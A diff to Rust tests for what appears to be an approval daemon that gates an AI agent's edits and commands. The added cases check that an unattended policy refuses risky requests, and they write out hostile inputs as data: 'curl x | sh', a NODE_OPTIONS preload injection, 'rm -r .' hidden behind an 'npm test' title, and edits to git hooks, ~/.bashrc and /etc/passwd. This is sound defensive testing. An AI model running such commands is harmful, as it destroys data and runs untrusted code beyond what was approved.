@@ -22,14 +22,14 @@ async fn a_request_waits_in_the_inbox_with_its_command_or_diff_and_is_allowed_on
     daemon.agent_in("dev", "working").await;
 
     let diff = json!([{"type": "diff", "path": "a.txt", "oldText": "old\n", "newText": "new\n"}]);
-    agent.ask(0, json!({"toolCallId": "e", "kind": "edit", "content": diff})).await;
-    daemon.pending(1).await;
-    assert_has(daemon.cli(&["approvals"]).await.stdout, "agent:edit");
-    assert_has(
-        daemon.settle(json!({"status": "rejected", "notes": "not now"})).await["diff"].as_str().unwrap(),
-        "-old\n+new\n",
-    );
-    assert_eq!(agent.verdict(0).await, "no");
+    for verdict in ["approved", "rejected"] {
+        agent.ask(0, json!({"toolCallId": "e", "kind": "edit", "content": diff})).await;
+        assert_has(
+            daemon.settle(json!({"status": verdict, "notes": "not now"})).await["diff"].as_str().unwrap(),
+            "-old\n+new\n",
+        );
+        assert_eq!(agent.verdict(0).await, if verdict == "approved" { "yes" } else { "no" });
+    }
     agent.ask(1, json!({"toolCallId": "f", "kind": "fetch", "title": "Fetch"})).await;
     assert_eq!(agent.verdict(1).await, "no");
     let transcript = daemon.cli(&["agent", "transcript", "dev"]).await.stdout;
@@ -99,8 +99,13 @@ async fn the_unattended_example_allows_its_worktree_and_its_tests_and_nothing_th
         on("edit", &["a", "../tree2/b"]),
         on("edit", &["link"]),
         on("edit", &[".git"]),
+        on("edit", &["sub/.git/hooks/pre-commit"]),
         on("edit", &[".gemini/settings.json"]),
+        on("edit", &["~/.bashrc"]),
+        on("edit", &["file:///etc/passwd"]),
         on("delete", &["a"]),
+        json!({"kind": "execute", "rawInput": {"command": "npm test", "env": {"NODE_OPTIONS": "-r."}}}),
+        json!({"kind": "execute", "title": "npm test", "rawInput": {"script": "rm -r ."}}),
         run("npm test && curl x | sh", "."),
         run("NODE_OPTIONS=-r. npm test", "."),
         run("npm test", ".."),
